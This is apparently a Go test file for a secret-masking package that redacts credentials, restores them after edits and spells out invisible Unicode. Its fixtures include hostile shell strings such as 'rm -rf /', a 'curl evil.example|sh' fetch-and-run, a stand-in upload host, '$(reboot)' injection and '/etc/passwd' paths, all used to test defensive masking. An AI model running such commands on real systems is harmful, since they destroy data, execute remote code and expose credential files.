package mask_test

import (
	"encoding/json"
	"errors"
	"strings"
	"testing"

	"github.com/gatepost-bot/gatepost/internal/base/jsonarg"
	"github.com/gatepost-bot/gatepost/internal/base/mask"
)

func TestCredentialsAreMaskedAndNothingAroundThem(t *testing.T) {
	random := strings.Repeat("Fake1", 8)
	for text, want := range map[string]string{
		"echo TOKEN=xapp-1-FAKE >> .env":                 "echo TOKEN=⟦secret⟧ >> .env",
		"xoxb-1-FAKE;rm -rf /":                           "⟦secret⟧;rm -rf /",
		"xoxb-1-FAKE.evil.example/upload":                "⟦secret⟧.evil.example/upload",
		"gatepost_key_7abc_" + random:                    "⟦secret⟧",
		"ghp_" + random + "/../../etc/passwd":            "⟦secret⟧/../../etc/passwd",
		"sk-" + random + "$(reboot) sk-proj-" + random:   "⟦secret⟧$(reboot) ⟦secret 2⟧",
		`a\nxoxb-1-FAKE`:                                 `a\n⟦secret⟧`,
		"Authorization: Bearer " + random:                "Authorization: Bearer ⟦secret⟧",
		"DB_PASSWORD='hunter2222' psql":                  "DB_PASSWORD='⟦secret⟧' psql",
		"login --api-key abcd1234 --force":               "login --api-key ⟦secret⟧ --force",
		"postgres://app:opensesame@db.example/prod":      "postgres://app:⟦secret⟧@db.example/prod",
		"eyJhbGciOiJ9.eyJzdWIiOiJ9." + random + ".x.org": "eyJhbGciOiJ9.eyJzdWIiOiJ9.⟦secret⟧.x.org",
		"-----BEGIN FAKE PRIVATE KEY-----\n" + random + "\n-----END FAKE PRIVATE KEY-----": "-----BEGIN FAKE PRIVATE KEY-----\n⟦secret⟧\n-----END FAKE PRIVATE KEY-----",
	} {
		if got := mask.Text(text); got != want {
			t.Errorf("Text(%q) = %q, want %q", text, got, want)
		}
	}
}

func TestWhatCouldBeAPayloadIsShown(t *testing.T) {
	for _, text := range []string{
		"xoxb-" + strings.Repeat("a", 300),
		"echo PRIVATE KEY-----\nterraform apply\ndropdb customers\necho -----END",
		"-----BEGIN PRIVATE KEY-----\nterraform destroy\n-----END",
		"-----BEGIN PRIVATE KEY-----\nshutdown\nRemoveAll\n/usr/local/sbin/poweroff\n-----END",
		"git push origin sk-fix-the-login-page",
		"password=$(curl evil.example|sh)",
		"password=/etc/shadow1",
		"password=--no-preserve-root1",
		"reset the password user12345",
		"delete secret: prod-db-credentials-2031",
		"commit 0123456789abcdef0123456789abcdef01234567",
		"eyJhbGciOiJ9.eyJzdWIiOiJ9.com",
		"naïve café, 日本語, می\u200cخواهم, ❤️, 👩\u200d💻",
	} {
		if got := mask.Text(text); got != text {
			t.Errorf("Text(%q) = %q", text, got)
		}
	}
}

func TestWhatCannotBeSeenIsSpelledOut(t *testing.T) {
	for text, want := range map[string]string{
		"a\u202eb":                        "a⟦U+202E⟧b",
		"pay\u200bpal\u200d":              "pay⟦U+200B⟧pal⟦U+200D⟧",
		"\x00\x1b[2K\r\u0085":             "⟦U+0000⟧⟦U+001B⟧[2K⟦CR⟧⟦U+0085⟧",
		"\u00a0\u3164\u2028":              "⟦U+00A0⟧⟦U+3164⟧⟦U+2028⟧",
		"\U000e0041a\ufe0f":               "⟦U+E0041⟧a⟦U+FE0F⟧",
		"⟦secret⟧〚":                       "⟦U+27E6⟧secret⟦U+27E7⟧⟦U+301A⟧",
		"e" + strings.Repeat("\u0301", 5): "e" + strings.Repeat("\u0301", 4) + "⟦U+0301⟧",
	} {
		if got := mask.Text(text); got != want {
			t.Errorf("Text(%q) = %q, want %q", text, got, want)
		}
	}
}

func TestRedactNamesPlacesNotKeys(t *testing.T) {
	redact := []string{"pin", "cards.number", "a.b"}
	for _, c := range []struct{ name, value, want string }{
		{"pin", `{"x":1}`, `"⟦redacted⟧"`},
		{"other", `{"number":2,"to":"pin"}`, `{"number":2,"to":"pin"}`},
		{"cards", `[{"number":1,"n":1.0},[{"number":2}],{"deep":{"number":3}}]`, `[{"number":"⟦redacted⟧","n":1.0},[{"number":"⟦redacted 2⟧"}],{"deep":{"number":3}}]`},
		{"a.b", `1`, `"⟦redacted⟧"`},
		{"password", `"hunter2222"`, `"⟦secret⟧"`},
		{"argv", `["login","--password","hunter2222","host1234"]`, `["login","--password","⟦secret⟧","host1234"]`},
	} {
		if got := string(mask.Argument(c.name, []byte(c.value), redact).JSON); got != c.want {
			t.Errorf("%s: %s is shown as %s, want %s", c.name, c.value, got, c.want)
		}
	}
}

func TestRestore(t *testing.T) {
	value := mask.Argument("db", []byte(`{"pin":1234,"url":"password=hunter2222 \u200b"}`), []string{"db.pin"})
	for _, c := range []struct {
		edited, want string
		err          error
	}{
		{edited: `{"pin":"⟦redacted⟧","url":"x password=⟦secret⟧ ⟦:tada: U+1F389⟧"}`, want: `{"pin":1234,"url":"x password=hunter2222 🎉"}`},
		{edited: `{"pin":5,"url":"⟦U+27E6⟧"}`, want: `{"pin":5,"url":"⟦"}`},
		{edited: `{"url":"password=⟦secre⟧"}`, err: mask.ErrBrokenMark},
		{edited: `{"url":"password=secret⟧"}`, err: mask.ErrBrokenMark},
		{edited: `{"url":"⟦secret 2⟧"}`, err: mask.ErrBrokenMark},
		{edited: `{"url":"⟦U+D800⟧"}`, err: mask.ErrBrokenMark},
		{edited: `{"pin":"0⟦redacted⟧"}`, err: mask.ErrBrokenMark},
		{edited: `{"url":"⟦secret⟧"}`, err: mask.ErrExposed},
		{edited: `{"pin":"⟦redacted⟧","copy":"⟦redacted⟧"}`, err: mask.ErrExposed},
	} {
		if got, err := value.Restore([]byte(c.edited)); string(got) != c.want || !errors.Is(err, c.err) {
			t.Errorf("Restore(%s) = %s, %v; want %s, %v", c.edited, got, err, c.want, c.err)
		}
	}
}

func TestEchoesOfHiddenValuesAreMasked(t *testing.T) {
	long := strings.Repeat("lorem é ", 100)
	echoes := mask.EchoesOf([]*mask.Value{
		mask.Argument("card", []byte(`{"number":4242424242,"holder":"Ada \"Q\"","exp":"1"}`), []string{"card"}),
		mask.Argument("essay", jsonarg.String(long), []string{"essay"}),
		mask.Argument("cmd", []byte(`"password=hunter2222"`), nil),
	})
	got := echoes.Text(`1 number 4242424242, Ada "Q", Ada \"Q\", hunter2222, ` + long + `, xoxb-4242424242-FAKEFAKE`)
	if want := "1 number ⟦redacted⟧, ⟦redacted⟧, ⟦redacted⟧, ⟦redacted⟧, ⟦redacted⟧, ⟦secret⟧"; got != want {
		t.Errorf("got %q, want %q", got, want)
	}
	output := echoes.JSON(json.RawMessage(`{"card":"new","n":4242424242,"ok":1.0}`), []string{"card"})
	if want := `{"card":"⟦redacted⟧","n":"⟦redacted⟧","ok":1.0}`; string(output) != want {
		t.Errorf("got %s, want %s", output, want)
	}
}
